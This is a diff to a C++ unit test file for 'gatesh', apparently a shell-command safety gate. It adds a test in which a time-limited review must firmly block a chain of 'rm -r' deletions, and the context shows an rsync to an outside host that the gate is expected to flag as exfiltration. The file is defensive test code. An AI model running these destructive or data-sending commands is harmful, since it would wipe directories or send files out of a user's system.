@@ -1,6 +1,8 @@
 // Long commands and intricate scripts. Nothing is run.
 #include <gtest/gtest.h>
 
+#include "classifier/effects/effects.h"
+#include "classifier/review/review.h"
 #include "tests/unit/gate/project.h"
 
 namespace gatesh {
@@ -37,6 +39,18 @@ TEST(Size, LongPathsAndManyOperandsHideNothing) {
   EXPECT_EQ(project.outcome("touch ~/.config/gatesh" + deep), project.outcome("touch ~/.config/gatesh/d"));
   EXPECT_NE(project.outcome("touch ~/.config/gatesh" + deep), project.outcome("touch ~/Documents/d"));
   EXPECT_EQ(project.outcome(concat("rsync", files, " README.md files.example.net:/srv")), "ask exfiltration");
+}
+
+TEST(Size, AReviewThatIsOutOfTimeAsksOnceAndEnds) {
+  const Project project;
+  constexpr std::string_view kCommand = "rm -r var; rm -r lib; rm -r db";
+  const effects::Analysis analysis = effects::analyze(kCommand, project.situation, {});
+  std::vector<const effects::Effect*> flagged(analysis.effects.size());
+  std::ranges::transform(analysis.effects, flagged.begin(), [](const auto& effect) { return &effect; });
+  review::Inquiry inquiry{kCommand, analysis, project.situation, std::chrono::milliseconds{0}};
+  const review::Outcome outcome = review::review(flagged, inquiry, [](const auto&) { return false; }, {});
+  EXPECT_TRUE(outcome.block && outcome.firmness == review::Firmness::firm);
+  EXPECT_EQ(outcome.objections.size(), 1U);
 }
 
 }  // namespace
